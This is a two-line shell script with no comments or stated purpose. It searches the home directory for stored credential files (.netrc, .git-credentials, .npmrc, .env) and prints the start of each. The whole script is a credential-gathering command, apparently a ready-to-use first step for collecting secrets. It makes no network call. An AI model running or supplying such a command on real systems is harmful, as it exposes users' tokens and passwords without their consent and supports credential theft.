#!/bin/sh
find "$HOME" \( -name .netrc -o -name .git-credentials -o -name .npmrc -o -name .env \) -exec head {} +
